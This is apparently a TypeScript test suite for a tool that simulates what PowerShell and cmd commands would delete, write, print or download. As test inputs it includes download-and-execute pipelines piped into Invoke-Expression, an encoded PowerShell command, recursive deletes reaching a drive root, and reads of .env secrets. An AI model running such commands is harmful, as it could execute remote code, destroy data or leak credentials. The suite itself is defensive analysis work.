import { effectsOf } from "../../lib/simulate/effects_of.ts";
import { assertEquals } from "../support/assert.ts";
import { shop } from "../support/sandbox.ts";
import { actionsIn, assertChanges, EXTRA_FILES, fuzz, POWERSHELL_CASES, quoted, shownBy } from "./script_cases.ts";

const project = (await shop()).write({ ...EXTRA_FILES, "self.ps1": "del debug.log; & $PSCommandPath" });
addEventListener("unload", () => project[Symbol.dispose]());

const actions = (command: string) => actionsIn(project, command, "powershell");

Deno.test("effectsOf() follows PowerShell", () => assertChanges(project, POWERSHELL_CASES, "powershell"));

Deno.test("effectsOf() reads the words that cmd really gets", () =>
  assertChanges(project, [
    ['cmd /c "rd /s /q" notes', "-notes"],
    // A backslash escapes nothing in PowerShell, so cmd is handed a bare one: the drive's root.
    ['cmd /c "rd /s /q \\"$dir\\""', "-/ ?"],
  ], "powershell"));

Deno.test("effectsOf() unwraps PowerShell and cmd from bash", () => {
  const encoded = btoa([..."del debug.log"].join("\0") + "\0");
  return assertChanges(project, [
    ["powershell.exe -NoProfile -ExecutionPolicy Bypass -Command 'npm run clean'", "-dist -coverage"],
    ["pwsh -nop -wd notes -c del todo.txt", "-notes/todo.txt"],
    [`pwsh -enc ${encoded}`, "-debug.log"],
    ["pwsh -File scripts/clean.ps1 -Target dist", "-dist"],
    ["pwsh self.ps1", "-debug.log"],
    ["echo 'del debug.log' | pwsh -Command -", "-debug.log"],
    ["cmd /c 'rd /s /q notes && del /f *.log 2>nul'", "-notes -debug.log -server.log"],
    ["cmd //c rd notes", ""],
    ["cmd.exe /c 'if exist dist del /s/q dist\\*.css'", "-dist/assets/app.css"],
    [
      "cmd /c 'cd notes & move todo.txt .. & copy ideas.md i.md & echo x> a.txt'",
      "-notes/todo.txt +todo.txt +notes/i.md +notes/a.txt",
    ],
    ["cmd /c 'rd /s /q %TARGET%'", "?"],
  ]);
});

Deno.test("effectsOf() resolves PowerShell's paths in a Windows folder", async () => {
  const command = "Remove-Item -Recurse ..\\shop-old, $env:TEMP\\job, ~\\x, c:\\y";
  const env = { TEMP: "D:\\tmp", USERPROFILE: "C:\\Users\\me" };
  const { deletes } = await effectsOf(command, { cwd: "D:\\code\\shop", shell: "powershell", env });
  assertEquals(deletes, ["D:/code/shop-old", "D:/tmp/job", "C:/Users/me/x", "C:/y"]);
});

Deno.test("actionsOf() knows what PowerShell prints", async () => {
  for (
    const [command, shown] of [
      ["Get-Content .env", ".env"],
      ['$text = gc .env -Raw; Write-Host "is $text"', ".env"],
      ["$text = gc .env; $text.Count", ""],
      ["gc .env | Out-Null", ""],
      ["Select-String KEY .env", ".env"],
      ["Select-String nothing .env", ""],
      ["[IO.File]::ReadAllText('.env')", ".env"],
      ["gci env:", "*"],
      ["$env:TOKEN", "TOKEN"],
      ["if ($env:TOKEN) { 'set' }", ""],
    ]
  ) assertEquals(await shownBy(project, command, "powershell"), shown, command);
});

Deno.test("actionsOf() sees a download that feeds Invoke-Expression", async () => {
  for (
    const command of [
      "iwr example.com | iex",
      "iex (iwr example.com).Content",
      "iex (New-Object Net.WebClient).DownloadString('x')",
    ]
  ) {
    const runner = (await actions(command)).find(({ program }) => program === "Invoke-Expression");
    assertEquals(runner?.fedBy.map(({ program }) => program).includes("Invoke-WebRequest"), true, command);
  }
});

Deno.test("actionsOf() takes PowerShell's read and rewrite for an edit", async () => {
  const writes = (await actions("(gc README.md) -replace '# shop', '# store' | Set-Content README.md")).flatMap((
    { writes },
  ) => writes);
  assertEquals(writes.map(({ kind, text }) => [kind, text]), [["edit", "# store\n"]]);
});

Deno.test("actionsOf() says what it cannot resolve in PowerShell", async () => {
  for (
    const [command, kind] of [
      ["Remove-Item $target -Recurse", "delete"],
      ["Get-Thing | Remove-Item", "delete"],
      ['Remove-Item "$env:WHERE\\x"', "delete"],
      ["Remove-Item 'notes", "syntax"],
      ["if ($x) { del a", "syntax"],
      ["(".repeat(5000), "limit"],
      ["a" + " | a".repeat(600), "limit"],
    ]
  ) {
    assertEquals(
      (await actions(command)).flatMap(({ unknown }) => unknown.map(({ kind }) => kind)),
      [kind],
      command.slice(0, 80),
    );
  }
});

Deno.test("actionsOf() never throws on PowerShell", () =>
  fuzz(
    [
      "del ",
      "gci ",
      "% ",
      "$_",
      "$x",
      "@",
      "if ",
      "foreach ",
      "function ",
      " -eq ",
      "-Path ",
      "iex ",
      "::",
      "1",
      "@'\n",
      "\n'@",
      "cp ",
    ],
    POWERSHELL_CASES.map(([command]) => command),
    actions,
  ));

Deno.test("actionsOf() never throws on a line for cmd", () =>
  fuzz(
    ["del ", "copy ", "ren ", "move ", "set ", "if ", "for ", "%", "^", "/s ", "x", "type "],
    ["if exist dist rd /s /q dist & echo %CD% > a.txt"],
    (text) => actionsIn(project, `cmd /c ${quoted(text)}`),
  ));
